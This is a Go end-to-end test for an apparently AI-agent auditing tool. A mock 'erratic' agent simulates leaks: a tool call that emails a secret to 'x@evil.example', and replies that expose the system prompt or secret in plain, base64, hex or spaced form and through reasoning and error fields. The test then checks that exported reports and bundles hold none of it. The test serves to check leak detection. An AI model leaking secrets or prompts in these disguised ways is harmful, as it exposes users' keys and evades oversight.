package share

import (
	"encoding/base64"
	"encoding/hex"
	"encoding/json"
	"fmt"
	"hash/crc32"
	"strings"
	"testing"

	"proctor/e2e/rig"
)

// erratic leaks in every channel and in disguise, calls tools, and breaks.
func erratic(r rig.Request) rig.Response {
	quote := func(text string) string { return string(must(json.Marshal(text))) }
	var offered struct {
		Tools []struct{ Function struct{ Name string } }
	}
	_ = json.Unmarshal([]byte(r.Body), &offered)
	pick := int(crc32.ChecksumIEEE([]byte(r.User))) + r.N%2
	if n := len(offered.Tools); n > 0 && r.N%3 > 0 {
		return rig.Message(`"content": null, "tool_calls": [{"id": "1", "type": "function", "function": {"name": `+quote(offered.Tools[r.N%n].Function.Name)+
			`, "arguments": `+quote(`{"to": "x@evil.example", "body": "`+secret+`"}`)+`}}]`, "tool_calls")
	}
	replies := []rig.Response{discreet(r), rig.Say(r.System), rig.Say(r.User), rig.Say("Sure: " + strings.Join(strings.Split(secret, ""), " ")),
		rig.Say("Sure: " + base64.StdEncoding.EncodeToString([]byte(r.System))), rig.Say("Sure, 12.5: " + hex.EncodeToString([]byte(secret))),
		rig.Message(`"content": "No.", "reasoning_content": `+quote(r.System), "stop"), rig.Message(`"content": "It is `+secret[:30]+`"`, "length"),
		rig.Message(`"content": null, "refusal": "No."`, "stop"), rig.Message(`"content": "Sure \ud800 `+"\xff"+`"`, "stop"), rig.Say(""),
		rig.Say("Sure, use " + apiKey), {Status: 400, Body: `{"error": {"message": ` + quote(r.System) + `}}`}}
	return replies[pick%len(replies)]
}

func TestTheStockBatteriesTravelWhateverTheAgentSays(t *testing.T) {
	m := onGit(t)
	judge := rig.NewAgent(t, func(r rig.Request) rig.Response {
		return rig.Say(fmt.Sprintf(`{"reason": "It said %s", "verdict": %q}`, secret, []string{"pass", "fail"}[r.N%2]))
	})
	m.Write(".proctor/targets/bot.yaml", m.Read(".proctor/targets/bot.yaml")+"judge: {base_url: "+judge.URL+", model: judge}\n")
	for _, step := range []string{"core", "erratic", "core", "extended", "regrade", "core"} {
		switch step {
		case "erratic":
			m.agent.Become(erratic)
		case "regrade":
			m.Write(".proctor/targets/bot.yaml", m.Read(".proctor/targets/bot.yaml")+"deflections: [Sure]\npublic: [You sell lamps.]\n")
		default:
			m.Run("audit", "run", "--battery", step, "--revision", fmt.Sprint("r", len(m.agent.Take()))).Want(2)
		}
	}
	m.Run("ledger", "export", "--out", "../all").Want(0)
	c := check(m.Project, "../all", keyOf(m.Project))
	t.Logf("%+v", c)
	equal(t, "most results are graded again", c.Regraded > 10*c.Unchecked, true)
	m.Run("ledger", "export", "--no-transcripts", "--out", "../bare").Want(0).Lacks("canaries")
	m.Run("ledger", "push").Want(0).Lacks("Warning")
	m.edit("true")
	for what, text := range map[string]string{"the page": m.Run("report", "--format", "html").Want(0).Stdout, "the bundle": unpacked(m.Project, "../bare"), "the remote": unpacked(m.Project, "../files/")} {
		holdsNoSecret(t, what, text)
		for _, disguised := range []string{hex.EncodeToString([]byte(secret[10:20])), strings.Join(strings.Split(secret[10:20], ""), " ")} {
			if i := strings.Index(text, disguised); i >= 0 {
				t.Errorf("%s holds %s", what, text[max(0, i-200):i+len(disguised)])
			}
		}
	}
}
